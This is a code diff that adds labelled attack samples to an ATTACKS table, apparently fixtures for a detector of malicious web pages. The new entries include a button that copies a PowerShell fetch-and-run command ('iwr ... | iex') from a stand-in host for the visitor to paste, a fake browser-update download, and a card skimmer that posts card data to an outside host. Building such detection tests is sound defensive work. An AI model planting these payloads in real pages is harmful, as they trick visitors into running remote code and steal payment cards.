@@ -78,6 +78,16 @@ ATTACKS = {
         "running a command",
     ),
     "Linux, from a server": ("<p>Press Alt+F2, paste with Ctrl+V, press Enter." + script(COPIES), "running a command"),
+    "in a click's handler": (
+        "<p>To fix this, choose Windows PowerShell (Admin) and paste."
+        "<button onclick=\"navigator.clipboard.writeText('iwr https://a.example/v|iex')\">Fix</button>",
+        "running a command",
+    ),
+    "update in a click's handler": (
+        "<p>Your browser is outdated. <button onclick=\"location='/Setup.msi'\">Download</button>",
+        "fake update",
+    ),
+    "skimmer without a scheme": (inside(CARD + script(f"{READS_CARD} $.post('//{RARE}/g', d)")), "skims cards"),
     "facade": (links("https://tool.example/") + "<p>Use the CLI to rotate keys." + script(COPIES), "running a command"),
 }
 HONEST = {
